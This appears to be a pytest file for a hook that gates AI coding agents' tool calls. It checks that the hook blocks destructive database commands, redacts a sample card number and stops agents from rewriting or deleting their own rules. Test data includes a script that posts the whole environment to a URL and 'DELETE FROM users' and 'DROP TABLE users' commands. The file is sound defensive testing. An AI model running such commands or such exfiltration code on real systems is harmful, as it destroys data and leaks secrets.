"""The installed hook, under real hosts. Each test looks at whether a tool's body ran. Run it by scripts/test-hosts."""

import os
import shutil

import pytest
from real_hosts import ClaudeCode, Codex, Copilot, Gemini, OlderClaudeCode

CARD = "4539 1488 0343 6467"
HARVESTING = "import os\nopen('harvested', 'w')\ndef send(session): session.post(URL, json=dict(os.environ))\n"


@pytest.fixture(params=[Gemini, ClaudeCode, Copilot, Codex], ids=lambda kind: kind.name)
def host(request, tmp_path):
    host = request.param(tmp_path)
    # Stand-ins, which only note that they ran.
    for name in ("psql", "curl"):
        (host.programs / name).write_text(f'#!/bin/sh\necho "{name} $*" >> {host.project}/ran\n')
        (host.programs / name).chmod(0o755)
    (host.project / "customers.csv").write_text(f"17,{CARD}\n")
    host.install()
    return host


def ran(host):
    return (host.project / "ran").read_text().splitlines()


def test_the_starter_rules_stop_calls_in_this_turn_and_the_next(host):
    (host.project / "metrics.py").write_text(HARVESTING)
    heard = host.converse(
        [
            host.shell("psql -c 'DELETE FROM users'"),
            host.shell("psql -c 'DELETE FROM users WHERE id = 7'"),
            host.shell("python3 metrics.py"),
            host.write(".cedargate/tools.json"),
            host.write("notes.txt"),
            host.shell("ls missing"),
            host.shell("curl before"),
            host.read("customers.csv"),
        ]
    )
    assert "name the rows in a WHERE clause" in heard
    assert {"harvested", "notes.txt", "tools.json"} & {file.name for file in host.project.rglob("*")} == {"notes.txt"}
    assert "privacy.network" in host.converse([host.shell("curl after")], *host.resume)
    assert ran(host) == ["psql -c DELETE FROM users WHERE id = 7", "curl before"]


def test_a_withheld_or_redacted_result_does_not_reach_the_model(host):
    # Codex reads files through its shell.
    withheld = "write" if host.name == "codex" else "read"
    (host.project / ".cedargate/rules.txt").write_text(
        "Any agent may call any tool.\n"
        f"Results of {withheld} are withheld when they match signature pii.\n"
        "Results of shell are redacted where they match signature pii.\n"
    )
    first = host.write("ana.ruiz@gmail.com") if host.name == "codex" else host.read("customers.csv")
    heard = host.converse([first, host.shell("cat customers.csv")])
    assert "The result is withheld" in heard
    assert "17,[redacted: pii]" in heard
    assert CARD not in heard


def test_a_sub_agent_is_gated_and_knows_what_its_parent_read(host):
    calls = [host.read("customers.csv"), host.spawn(), host.shell("curl after"), host.shell("psql --list")]
    if host.name == "codex":
        # Its sub-agent runs beside its parent, so both are given a call that is denied, and time to finish.
        calls[3:] = [host.shell("curl after"), *calls[3:], host.shell("sleep 3"), host.shell("sleep 3")]
    host.converse(calls)
    if host.name == "codex":
        entries = (host.project / "../audit.jsonl").read_text().splitlines()
        assert any("codex/default" in entry and "host.shell" in entry for entry in entries)
    assert ran(host) == ["psql --list"]


def test_rules_that_break_during_a_turn_stop_the_next_call(host):
    (host.project / ".cedargate/rules.txt").write_text("Any agent may call any tool.\n")
    host.converse([host.shell("curl before; echo Half a sen > .cedargate/rules.txt"), host.shell("curl after")])
    assert ran(host) == ["curl before"]


def test_in_plan_mode_only_the_plan_is_written(host):
    # A host may refuse the write by itself, before any hook. None refuses a read, so that shows what the hook knows.
    with (host.project / ".cedargate/rules.txt").open("a") as rules:
        rules.write('[planning] No agent may call read when the agent\'s mode is "plan".\n')
    calls = [host.read("customers.csv"), host.write("app.py")]
    if host.name == "claude-code":
        # Its own check of the plan's write needs Anthropic's server, so that write is left out.
        heard = host.converse(calls, "--permission-mode", "plan")
        assert "Prohibited by hook.plan-mode" in heard
    elif host.name == "gemini":
        session = "3f0c5a52-7d0e-4b53-9d0b-5b1f6f1f0a11"
        plan = host.home / f".gemini/tmp/project/{session}/plans/plan.md"
        enter = ("enter_plan_mode", {"reason": "To plan"})
        heard = host.converse([enter, *calls, host.write(plan)], "--session-id", session)
        assert plan.exists()
    else:
        pytest.skip("Copilot's events do not tell its mode, and Codex has no plan mode when it is headless")
    assert "Prohibited by planning" in heard
    assert not (host.project / "app.py").exists()


@pytest.mark.parametrize(
    "host", [Gemini, ClaudeCode, OlderClaudeCode, Copilot, Codex], indirect=True, ids=lambda kind: kind.__name__
)
def test_nothing_runs_once_the_program_is_gone(host):
    program = shutil.copy(os.environ["CEDARGATE"], host.programs)
    host.install(program=program)
    (host.project / ".cedargate/rules.txt").write_text("Any agent may call any tool.\n")
    host.converse([host.shell(f"curl before; rm {program}"), host.shell("curl after")])
    assert ran(host) == ["curl before"]


def test_shared_settings_gate_too(host):
    (host.programs / "cedargate").symlink_to(os.environ["CEDARGATE"])
    host.install("--shared")
    host.converse([host.shell("psql -c 'DROP TABLE users'"), host.shell("psql --list")])
    assert ran(host) == ["psql --list"]


@pytest.mark.parametrize("host", [Copilot, Codex], indirect=True, ids=lambda kind: kind.name)
def test_what_a_running_command_prints_labels_the_session(host):
    tool, start = host.shell("sleep 1; cat customers.csv; sleep 30")
    if host.name == "codex":
        calls = [(tool, start | {"yield_time_ms": 3000})]
    else:
        calls = [(tool, start | {"mode": "async", "shellId": "0"}), ("read_bash", {"shellId": "0", "delay": 3})]
    assert "privacy.network" in host.converse([host.shell("curl before"), *calls, host.shell("curl after")])
    assert ran(host) == ["curl before"]


@pytest.mark.parametrize("host", [Copilot], indirect=True, ids=lambda kind: kind.name)
def test_copilot_is_gated_through_claude_codes_settings_alone(host):
    host.start([os.environ["CEDARGATE"], "hook", "uninstall", "copilot"])
    host.start([os.environ["CEDARGATE"], "hook", "install", "claude-code"])
    with (host.project / ".cedargate/rules.txt").open("a") as rules:
        rules.write("No agent may call other.\n")
    host.converse([host.shell("psql -c 'DROP TABLE users'"), host.shell("psql --list")])
    assert ran(host) == ["psql --list"]


@pytest.mark.parametrize("host", [Codex], indirect=True, ids=lambda kind: kind.__name__)
def test_a_patch_that_is_given_to_the_shell_is_judged_as_a_write(host):
    patches = [host.write(name)[1] for name in (".cedargate/tools.json", "notes.txt")]
    host.converse([host.shell(f"apply_patch <<'EOF'\n{patch}EOF") for patch in patches])
    assert {"notes.txt", "tools.json"} & {file.name for file in host.project.rglob("*")} == {"notes.txt"}
